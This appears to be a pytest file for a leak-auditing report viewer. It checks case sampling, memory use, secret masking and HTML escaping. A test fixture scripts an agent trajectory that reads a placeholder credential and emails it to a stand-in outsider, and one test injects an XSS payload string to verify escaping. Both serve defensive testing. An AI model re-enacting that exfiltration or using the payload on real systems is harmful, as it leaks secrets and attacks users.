import gc
import shlex
import subprocess
import sys
import weakref
from collections import OrderedDict
from dataclasses import replace
from pathlib import Path

import pytest

from attribution import audit_traces
from attribution.api import compare, stress
from attribution.report.viewer.commands import Origin, policy_flags
from attribution.report.viewer.gallery import AuditGallery, counterexample_exhibits
from generator import generate
from sandbox import Action, Fact, Policy, Protection, Record, Step, Trajectory
from sandbox.traces import dump_record
from sandbox.world import WorldReplay
from tests.attribution.report.viewer.pages import opened, report_of, viewer_data

SECRET = "zq81-Vx7k-pw93-Hm2d"
PROTECTION = Protection(Policy(internal=("corp.example",)), (Fact(SECRET, "credential"),))


def page_of(records, **settings):
    return report_of(records, **{"strategies": ["none", "greedy"], "erase": "drop", "repeats": 2} | settings)


def shown(records, **settings):
    return opened(viewer_data(page_of(records, **settings)))


def leak(name="run", text="", to="eve@else.example", padding=()):
    calls = [
        (Action("read_file", {"path": "a.txt"}), f"{text} {SECRET} {text}"),
        (Action("write_file", {"path": "b.txt", "content": SECRET}), "ok"),
        (Action("send_email", {"to": to, "body": "Here.", "attachments": ["b.txt"]}), "sent"),
        *((Action("think", {}), each) for each in padding),
    ]
    steps = tuple(Step(number, text, *call) for number, call in enumerate(calls, start=1))
    return Record(Trajectory(name, f"Send it. {text}", steps))


@pytest.fixture(scope="module")
def records():
    return list(generate(18, 0))


def test_failures_come_first_and_the_sample_is_stated(records, monkeypatch):
    monkeypatch.setattr("attribution.experiments.shortlist.MOST_CASES", 30)
    page = page_of(records)
    order = [(not case["flag"], not case["failed"]) for case in opened(viewer_data(page))[0]]
    assert order == sorted(order)
    assert {(True, False), (True, True)} <= set(order)
    assert "Showing 30 of 36 cases" in page


def test_a_short_sample_has_greedy_in_every_family_that_breaks_it(records, monkeypatch):
    def families():
        cases, parts = shown(records, strategies=["none", "sinks", "greedy"])
        return {
            parts[case["trajectory"]]["family"]
            for case in cases
            if case["flag"] and case["strategy"] == "greedy"
        }

    broken = families()
    monkeypatch.setattr("attribution.experiments.shortlist.MOST_CASES", len(broken))
    assert families() == broken != set()


@pytest.mark.parametrize("batch", [1, 4, 32])
def test_neither_the_order_of_the_records_nor_their_batches_change_the_sample(records, monkeypatch, batch):
    monkeypatch.setattr("attribution.experiments.shortlist.MOST_CASES", 5)
    expected = viewer_data(page_of(records))
    monkeypatch.setattr("attribution.experiments.batch.BATCH", batch)
    assert viewer_data(page_of(records[::-1])) == expected


def test_the_report_replays_nothing_and_keeps_no_replay(records, monkeypatch):
    matchers, set_up, runs, run = [], WorldReplay.__init__, [], WorldReplay.__call__

    def watched(replay, *given, **settings):
        set_up(replay, *given, **settings)
        matchers.append(weakref.ref(replay.matcher))

    def after_the_batch(_):
        gc.collect()
        assert not any(matcher() for matcher in matchers)

    monkeypatch.setattr(WorldReplay, "__init__", watched)
    monkeypatch.setattr(WorldReplay, "__call__", lambda *given: runs.append(given[1]) or run(*given))
    settings = {"strategies": ["none", "greedy"], "guard": "egress"}
    compare(records[:5], **settings)
    without_report = len(matchers), len(runs)
    assert "Showing 75 of 75 cases" in report_of(records[:5], progress=after_the_batch, **settings)
    assert (len(matchers), len(runs)) == (2 * without_report[0], 2 * without_report[1]) > (0, 0)


def test_sampled_records_leave_memory_once_they_are_many(monkeypatch):
    monkeypatch.setattr("sandbox.files.spool.IN_MEMORY", 0)
    monkeypatch.setattr("attribution.experiments.batch.BATCH", 1)
    alive, held = [], []

    def given():
        for number in range(4):
            gc.collect()
            held.append(sum(args() is not None for args in alive))
            alive.append(weakref.ref(args := OrderedDict(path=f"notes-{number}.txt")))
            yield Record(Trajectory(f"run-{number}", "Look.", (Step(1, "", Action("read_file", args), ""),)))

    assert "notes-0.txt" in viewer_data(page_of(given()))
    assert max(held) <= 1


def test_a_trajectory_is_stored_once_with_its_path():
    cases, parts = shown([leak()], protection=PROTECTION)
    (place,) = {case["trajectory"] for case in cases}
    assert len(cases) == 2
    assert [(path["sources"], path["relays"], path["sink"]) for path in parts[place]["paths"]] == [
        ([1], [2], 3)
    ]


def test_the_budget_holds_even_where_escaping_swells_the_text(monkeypatch):
    monkeypatch.setattr("attribution.report.viewer.gallery.BUDGET", 100_000)
    long = [leak(f"run-{number}", f"{number} " + "<é> " * 400) for number in range(6)]
    data = viewer_data(page_of(long, protection=PROTECTION))
    assert 0 < len(opened(data)[0]) < 12
    assert len(data.encode()) < 101_000
    assert "characters left out" in data


def test_a_very_long_run_keeps_its_path():
    cases, parts = shown([leak(padding=map(str, range(500)))], protection=PROTECTION)
    trajectory = parts[cases[0]["trajectory"]]
    assert (trajectory["length"], len(trajectory["steps"])) == (503, 300)
    assert {1, 2, 3} <= {number for number, _ in trajectory["steps"]}


def test_secrets_are_masked_everywhere_and_before_shortening():
    # The value lies across the place where a long text is cut.
    record = leak(f"run-{SECRET}", "x " * 556 + f"{SECRET} " + "y " * 900, to=f"{SECRET}@else.example")
    page = page_of([record], protection=PROTECTION)
    assert SECRET[:6].lower() not in page.lower()
    assert "Put it back" in page
    assert SECRET in page_of([record], protection=replace(PROTECTION, reveal=True))


def test_a_given_secret_is_masked_in_a_generated_record_too(records):
    record = replace(records[0], trajectory=replace(records[0].trajectory, task=f"Use {SECRET}."))
    assert "Use [hidden]." in page_of([record], protection=PROTECTION)


def test_markup_in_a_trace_stays_text():
    markup = "</script><!--<img src=x onerror=alert(1)>\u2028"
    page = page_of([leak(markup, markup)])
    cases, parts = opened(viewer_data(page))
    assert parts[cases[0]["trajectory"]]["id"] == markup
    assert "<img" not in page
    assert page.count("</script>") == page_of([leak()]).count("</script>")


def idle(session):
    return "Done."


def test_a_live_agents_case_shows_no_scripted_run_in_its_place(records):
    cases, parts = shown(records[:1], agent=idle, samples=1)
    assert [parts[case["after"]] for case in cases] == [None, None]
    assert "calls no model" in parts[cases[0]["notes"]][0]
    assert f"--agent {__name__}:idle" in cases[0]["command"]


def test_the_generator_command_comes_first():
    command, _ = Origin.generated(4).command([], str)
    first, second = map(shlex.split, command.split(" &&\n"))
    assert first == ["leakreplay", "generate", "--seed", "4", "--out", second[2]]


def test_an_audits_command_replays_its_repair(tmp_path):
    file, secrets = tmp_path / "my runs.jsonl", tmp_path / "secrets"
    file.write_text(dump_record(leak("it's $HOME")) + "\n")
    secrets.write_text(SECRET)
    gallery = AuditGallery()
    for audit in audit_traces(file, PROTECTION):
        gallery.offer(audit)
    exhibits = gallery.exhibits(
        Origin(flags=policy_flags(["corp.example"], secrets_file=secrets)), PROTECTION
    )
    (case,), _ = opened(exhibits.data)
    assert case["outcome"] == "leak"
    assert SECRET not in exhibits.data
    name, *arguments = shlex.split(case["command"])
    words = [Path(sys.executable).with_name(name), *arguments]
    assert "Outcome: contained" in subprocess.run(words, capture_output=True, text=True, check=True).stdout


@pytest.mark.parametrize(("to", "verdict"), [("", "unknown"), ("eve@else.example", "leak")])
def test_a_case_warns_when_its_command_presumes_an_outsider(tmp_path, to, verdict):
    (file := tmp_path / "run.jsonl").write_text(dump_record(leak(to=to)))
    gallery = AuditGallery()
    gallery.offer(*audit_traces(file, PROTECTION))
    (case,), parts = opened(gallery.exhibits(protection=PROTECTION).data)
    assert case["outcome"] == verdict
    assert any("as an outsider" in note for note in parts[case["notes"]]) == (verdict == "unknown")


def test_a_stress_tests_counterexamples_are_shown_with_scores():
    result = stress(2, strategies="greedy", families="fallback")
    found = list(result.counterexamples.values())
    cases, parts = opened(counterexample_exhibits(found, result.experiment, "out/counterexamples.jsonl").data)
    assert len(cases) == len(found) > 0
    assert cases[0]["command"] == found[0].command("out/counterexamples.jsonl")
    assert len(parts[cases[0]["scores"]]) == len(found[0].record.trajectory.steps)


def test_a_bound_and_the_ideal_eraser_are_marked(records):
    cases, parts = shown(records[:1], strategies=["verified", "greedy"], erase="redact")
    notes = {case["strategy"]: " ".join(parts[case["notes"]]) for case in cases}
    assert {case["condition"] for case in cases} == {"redact (ideal), adaptive"}
    assert [
        ("a bound" in notes[name], "ideal eraser" in notes[name]) for name in ("greedy", "verified *†")
    ] == [
        (False, True),
        (True, True),
    ]
